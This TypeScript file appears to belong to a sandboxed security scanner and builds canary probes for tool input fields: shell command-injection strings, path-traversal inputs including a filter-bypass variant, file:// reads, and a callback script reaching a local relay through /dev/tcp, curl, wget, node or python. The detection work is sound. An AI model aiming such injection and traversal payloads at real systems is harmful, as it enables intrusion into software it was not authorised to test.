import type { Sink } from "../rules/surface/execution-words.js";
import { INSIDE } from "../sandbox/plan.js";
import { RELAY_PORT } from "../sandbox/proxy/relay.js";
import type { Effect } from "../verdict/evidence.js";

/** One way to make an input show what it reaches. */
export interface Payload {
  effect: Effect;
  text(nonce: string): string;
  /** Tried on the off chance: it can confirm, and its failure says nothing about the field. */
  aside?: boolean;
}

/** The files that stand for a nonce in the planted directory. */
export const scriptName = (nonce: string): string => `${nonce}.sh`;
export const fileName = (nonce: string): string => `${nonce}.txt`;

const UP = "../".repeat(12).slice(0, -1);
const script = (nonce: string): string => `${INSIDE.planted}/${scriptName(nonce)}`;
const file = (nonce: string): string => `${INSIDE.planted}/${fileName(nonce)}`;
const url = (nonce: string): string => `http://127.0.0.1:${RELAY_PORT}/${nonce}`;
/** Only running it gives the URL, so a server that fetches the links in a text is not taken for one that runs code. */
const urlExpression = (nonce: string): string =>
  `"ht"+"tp://127.0.0.1:${RELAY_PORT}/${nonce.slice(0, 8)}"+"${nonce.slice(8)}"`;

const payloads = (effect: Effect, ...texts: Payload["text"][]): Payload[] => texts.map((text) => ({ effect, text }));

const BY_SINK: Record<Sink, Payload[]> = {
  shell: payloads(
    "ran-command",
    (nonce) => `sh ${script(nonce)}`,
    // One of the two is substituted, whether the value stands bare or in quotes of either kind.
    (nonce) => `x$(sh ${script(nonce)})'$(sh ${script(nonce)})'`,
    (nonce) => `echo; sh ${script(nonce)} #`,
    (nonce) => `echo\nsh ${script(nonce)} #`,
    script,
  ),
  interpreter: payloads(
    "ran-code",
    (nonce) => `fetch(${urlExpression(nonce)}).catch(()=>0)`,
    (nonce) => `__import__("urllib.request").request.urlopen(${urlExpression(nonce)})`,
  ),
  file: payloads(
    "read-file",
    file,
    (nonce) => UP + file(nonce),
    // Still climbs after a server has deleted each `../` in one pass.
    (nonce) => "....//".repeat(12) + file(nonce).slice(1),
  ),
  network: [...payloads("sent-request", url), ...payloads("read-file", (nonce) => `file://${file(nonce)}`)],
  // No query is both harmless and visible from outside.
  database: [],
};

/** The planted file is read-only, so without this a tool that writes anywhere would seem to refuse. */
const WRITABLE_PATH = payloads("read-file", (nonce) => `${UP}/tmp/${fileName(nonce)}`);

/** What to try on a field. Any value may also be pasted into a command line. */
export function payloadsFor(sinks: readonly Sink[], toolWrites: boolean): Payload[] {
  const own = sinks.flatMap((sink) => [...BY_SINK[sink], ...(sink === "file" && toolWrites ? WRITABLE_PATH : [])]);
  if (own.length === 0 || sinks.includes("shell")) return own;
  return [...own, ...BY_SINK.shell.map((payload) => ({ ...payload, aside: true }))];
}

/** Calls the listener with whichever program the sandbox has. */
export function callbackScript(nonce: string): string {
  const address = url(nonce);
  const ways = [
    `bash -c 'exec 3<>/dev/tcp/127.0.0.1/${RELAY_PORT} && printf "GET /${nonce} HTTP/1.0\\r\\n\\r\\n" >&3 && read -r _ <&3'`,
    `node -e 'require("http").get("${address}").on("response",()=>process.exit(0))'`,
    `python3 -c 'import urllib.request as u; u.urlopen("${address}")'`,
    `wget -q -O - ${address}`,
    `curl -fs ${address}`,
  ];
  // Its own PATH, since a server may run commands with none; and no stream, since they may be the protocol's.
  return `#!/bin/sh\nPATH="$PATH:${INSIDE.tools}:/usr/local/bin:/usr/bin:/bin"\n{ ${ways.join(" ||\n")}; } </dev/null >/dev/null 2>&1\n`;
}
